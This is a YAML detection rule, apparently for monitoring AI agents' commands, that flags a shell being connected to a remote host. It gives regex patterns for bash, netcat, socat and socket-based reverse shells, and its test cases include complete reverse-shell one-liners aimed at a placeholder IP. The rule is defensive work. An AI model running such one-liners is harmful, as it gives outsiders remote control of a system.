id: reverse-shell
version: 1
title: Shell handed to a remote host
severity: critical
status: stable
posture: enforce-capable
taxonomy:
  mitre_attack: T1059

match: |
  e.event.action in ["tool.invoked", "command.executed"] && (
    e.command.command.matches(r'sh\s([^|\n]|\\\n)*[<>]&?\s*/dev/(tcp|udp)/\S+\s+[0-2]?[<>]&') ||
    e.command.command.matches(r'''\b(nc|ncat)\s(([^|;&\n]|\\\n)*\s)?(-[a-z]*[ec]|--exec)\s+['"]?\S*(sh|cmd\.exe)\b''') ||
    e.command.command.matches(r'''(?i)\bsocat\s([^|;&\n]|\\\n)*\b(exec|system):['"]?\S*sh\b''') ||
    e.command.command.matches(r'sh\s+-i\b[^|\n]*\|\s*(nc|ncat|openssl)\s') ||
    e.command.command.matches(r'(?s)\bsocket\b.*\bconnect\(.*\bdup2\(')
  )

emit:
  reason: The agent connected a shell to a network socket.

tests:
  - name: by a redirection
    verdict: match
    events:
      - {event: {action: tool.invoked}, command: {command: 'bash -i >& /dev/tcp/192.0.2.1/4444 0>&1'}}
  - name: by netcat
    verdict: match
    events:
      - {event: {action: tool.invoked}, command: {command: 'nc 192.0.2.1 4444 -e /bin/sh'}}
  - name: a port check
    verdict: no_match
    events:
      - {event: {action: tool.invoked}, command: {command: 'nc -z localhost 5432'}}
  - name: a wait for a port
    verdict: no_match
    events:
      - {event: {action: tool.invoked}, command: {command: 'bash -c "echo > /dev/tcp/localhost/5432"'}}
